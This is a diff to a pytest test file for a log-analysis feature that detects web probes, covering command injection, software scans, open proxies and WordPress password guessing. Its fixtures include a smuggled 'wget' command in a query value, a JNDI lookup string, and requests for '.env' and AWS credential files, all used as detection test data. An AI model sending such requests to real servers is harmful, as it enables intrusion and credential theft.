@@ -1,6 +1,7 @@
 """soc_web_probes: who looks for weak spots, of which kinds, and what was answered."""
 
 import json
+from unittest.mock import ANY
 
 import pytest
 
@@ -18,6 +19,8 @@ PROBES = {
     "/ping?host=a;wget%20x": "command-injection",
     "/?x=${jndi:ldap://x/a}": "command-injection",
     "/blog/wp-login.php": "software-scan",
+    "/wp-content/plugins/forms/upload.php": "software-scan",
+    "/+CSCOE+/logon.html": "software-scan",
 }
 HARMLESS = [
     "/.well-known/security.txt",
@@ -56,6 +59,8 @@ def test_each_kind_is_named_and_what_was_served_comes_first(access_log):
     requests = [(f"10.0.1.{n}", target, 404) for n, target in enumerate(PROBES)]
     requests += [("10.0.2.1", target, 200) for target in HARMLESS]
     requests += [("10.0.2.1", "/favicon.ico", 404)] * 30
+    requests += [("10.0.2.3", "/wp-content/uploads/logo.png", 404), ("10.0.2.3", "/old.php?id=1", 404)]
+    requests += [("10.0.2.3", "/old.php?id=2", 404), ("10.0.2.3", "/about.php", 404)]
     requests += [("10.0.2.2", f"/page/{n}", 404 if n < 12 else 200) for n in range(40)]  # a crawler on old links
     requests += [("10.0.3.1", f"/guess{n}", 404) for n in range(25)] + [("10.0.3.1", "/", 200)]
     requests += [("10.0.4.1", "/.env", 200), ("10.0.4.1", "/.aws/credentials", 403)]
@@ -75,6 +80,30 @@ def test_a_probe_that_is_answered_is_known_as_well(access_log):
     targets = [*plain, *(target for target, kind in PROBES.items() if kind != "software-scan")]
     rows = access_log([("10.0.0.1", target, 200) for target in targets]).rows("soc_web_probes")
     assert [row["answered"] for row in rows] == [len(targets)]
+
+
+@pytest.mark.parametrize("as_raw_lines", [False, True])
+def test_web_shells_open_proxies_and_wordpress_passwords(product, as_raw_lines):
+    requests = {
+        "10.0.0.1": [*(f'GET /{name}.php HTTP/1.1" 404' for name in "abc"), 'GET / HTTP/1.1" 200'],
+        "10.0.0.2": ['CONNECT mail.example:25 HTTP/1.1" 400'],
+        "10.0.0.3": ['HEAD http://judge.example/ip HTTP/1.0" 404'],
+        "10.0.0.4": ['GET / HTTP/1.1" 200', *['POST /wp-login.php HTTP/1.1" 200'] * 6],
+        "10.0.1.1": ['GET /wp-login.php HTTP/1.1" 200', 'POST /wp-login.php HTTP/1.1" 302'] * 6,
+        "10.0.1.2": ['CONNECT shop.example:443 HTTP/1.1" 200', 'GET http://shop.example/gone HTTP/2.0" 404'],
+    }
+    stamp, data = START.strftime("%d/%b/%Y:%H:%M:%S +0000"), Telemetry()
+    lines = [f'{ip} - - [{stamp}] "{each} 9 "-" "x"' for ip, own in requests.items() for each in own]
+    for line in lines:
+        data.log({"service.name": "nginx"}, 0, line, level=None)
+    (product.home / "access.log").write_text("\n".join(lines) + "\n")
+    product = product.on(data.write(product.home / "raw.jsonl") if as_raw_lines else product.home / "access.log")
+    assert {row["client_ip"]: (row["kinds"], row["example"]) for row in product.rows("soc_web_probes")} == {
+        "10.0.0.1": ("path-guessing", ANY),
+        "10.0.0.2": ("open-proxy", "CONNECT mail.example:25"),
+        "10.0.0.3": ("open-proxy", "http://judge.example/ip"),
+        "10.0.0.4": ("password-guessing", "/wp-login.php"),
+    }
 
 
 def test_without_an_access_log_there_is_no_all_clear(auth_log):
